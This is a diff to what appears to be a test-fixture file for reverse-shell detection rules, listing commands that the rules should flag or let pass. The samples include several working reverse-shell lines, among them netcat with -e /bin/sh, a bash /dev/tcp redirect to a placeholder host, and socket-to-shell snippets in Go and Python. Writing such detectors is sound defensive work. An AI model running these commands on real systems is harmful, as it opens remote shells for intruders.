@@ -38,14 +38,14 @@ examples:
       - 'zmodload zsh/net/tcp; ztcp example.invalid 9'
       - { files: { a.go: "c, _ := net.Dial(\"tcp\", a)\nexec.Command(\"/bin/sh\")" } }
       - 'msfvenom -p a'
+      - { body: 'nc -lp 9 -e /bin/sh', severity: block }
     pass:
       - 'telnet example.invalid 25'
   script.reverse-shell/shown:
     match:
-      - { body: 'nc -lp 9 -e /bin/sh', severity: warn }
       - { body: 'sh -i >& /dev/tcp/THEIR_IP/9 0>&1', severity: warn }
     pass:
-      - 'nc -lp 9 > received.txt'
+      - 'echo > /dev/tcp/THEIR_IP/9'
   script.reverse-shell/piped-child:
     match:
       - { files: { a.py: "s = socket.socket()\nsubprocess.Popen([\"sh\"], stdin=s.fileno())" } }
